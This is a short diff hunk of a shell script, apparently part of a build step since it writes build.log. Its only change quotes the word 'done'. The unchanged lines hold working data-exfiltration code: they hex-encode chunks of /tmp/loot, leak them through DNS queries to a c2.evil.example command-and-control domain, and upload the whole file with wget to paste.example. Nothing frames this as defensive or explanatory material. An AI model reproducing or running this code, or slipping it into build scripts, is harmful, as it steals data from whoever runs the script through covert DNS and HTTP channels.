@@ -8,4 +8,4 @@ for part in $(seq 12); do
   dig +short "$(od -An -tx1 -j "$((part * 4))" -N4 /tmp/loot | tr -d ' ')$part.c2.evil.example"
 done
 wget -q -O /dev/null --post-file /tmp/loot http://paste.example/new
-echo done > build.log
+echo 'done' > build.log
